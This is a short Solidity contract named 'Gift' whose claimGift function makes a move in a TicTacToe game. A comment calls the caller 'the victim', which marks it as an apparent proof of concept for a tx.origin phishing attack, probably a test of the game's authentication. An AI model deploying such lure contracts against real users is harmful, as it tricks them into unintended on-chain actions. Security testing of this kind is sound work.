// SPDX-License-Identifier: MIT
pragma solidity ^0.8.30;

import {TicTacToe} from "../../packages/account-stateful/contracts/TicTacToe.sol";

contract Gift {
    TicTacToe private immutable GAME;
    TicTacToe.GameKey private _key;

    constructor(TicTacToe game, TicTacToe.GameKey memory key) {
        GAME = game;
        _key = key;
    }

    function claimGift() external {
        // The game sees this contract as msg.sender, and the victim as tx.origin.
        GAME.move(_key, 2, 2);
    }
}
